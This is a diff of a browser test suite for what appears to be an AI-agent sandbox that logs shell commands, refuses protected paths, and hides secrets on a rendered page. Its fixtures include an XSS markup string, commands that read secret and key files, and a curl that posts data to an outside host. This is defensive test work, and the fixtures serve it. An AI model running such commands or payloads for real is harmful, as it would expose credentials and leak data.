@@ -4,7 +4,7 @@ import * as Arr from "effect/Array"
 import { chromium } from "playwright-core"
 import { onTestFinished } from "vitest"
 import { Agent } from "../support/Agent.js"
-import { Home } from "../support/Home.js"
+import { Home, POLICY } from "../support/Home.js"
 import { chromiumPath } from "./chromiumPath.js"
 
 const MARKUP = '</script><img src="http://127.0.0.1:9/x" onerror="window.ran=1"><!--<script>window.ran=1</script>'
@@ -67,7 +67,7 @@ it("a refusal links to its causes, and filters and payloads work, all by keyboar
 })
 
 it("secret payloads are left out unless asked for, and a finding is shown", async () => {
-  const home = new Home()
+  const home = new Home(`${POLICY}keep: { secrets: true }\n`)
   await home.play([["secret", { text: "hunter2" }]])
   await open(home)
   expect(home.read("page.html")).not.toContain("hunter2")
@@ -155,15 +155,15 @@ it("a conversation shows how a command was read and how it was answered, hides a
   for (const command of [
     "curl https://a.example",
     "curl -d x https://b.example",
-    "cat .env",
+    "cat secrets.yaml",
     "curl https://hunter2.example"
   ])
     await agent.shell(command)
   const page = await open(agent, agent.session)
   expect(agent.read("page.html")).not.toContain("hunter2")
-  await page.locator("#r3 summary").click()
-  expect(await page.locator("#r3 ul").textContent()).toContain("sends to b.example")
-  expect(await page.locator("#r3 .answer").textContent()).toContain("Approved")
+  await page.locator("#r4 summary").click()
+  expect(await page.locator("#r4 ul").textContent()).toContain("sends to b.example")
+  expect(await page.locator("#r4 .answer").textContent()).toContain("Approved")
   await page.setViewportSize({ width: 375, height: 700 })
   await page.locator('svg[viewBox^="0 0 327"]').waitFor()
   expect(await page.evaluate("document.documentElement.scrollWidth")).toBe(375)
@@ -178,7 +178,7 @@ const find = async (page, text) => {
 
 it("a later refusal does not name a host that the secret session chose, and a page with secrets says so first", async () => {
   const agent = await new Agent().begin()
-  for (const command of ["cat .env", "curl https://hunter2.stranger.example/", "curl -d x https://b.example"])
+  for (const command of ["cat secrets.yaml", "curl https://hunter2.stranger.example/", "curl -d x https://b.example"])
     await agent.shell(command)
   const page = await open(agent, agent.session)
   expect(await page.locator(".cause").last().textContent()).toMatch(
@@ -263,7 +263,7 @@ it("each repeat of a question shows its answer, and the filters find what the pa
 
 it("a protected path's refusal gives its reason, in a secret session too", async () => {
   const agent = await new Agent().begin()
-  for (const command of [`cat ${agent.path}/seal.key`, "cat .env", `cat ${agent.path}/seal.key`])
+  for (const command of [`cat ${agent.path}/seal.key`, "cat secrets.yaml", `cat ${agent.path}/seal.key`])
     await agent.shell(command)
   const page = await open(agent, agent.session)
   expect(await page.locator("li.refused", { hasText: "a path into highwater's home" }).count()).toBe(2)
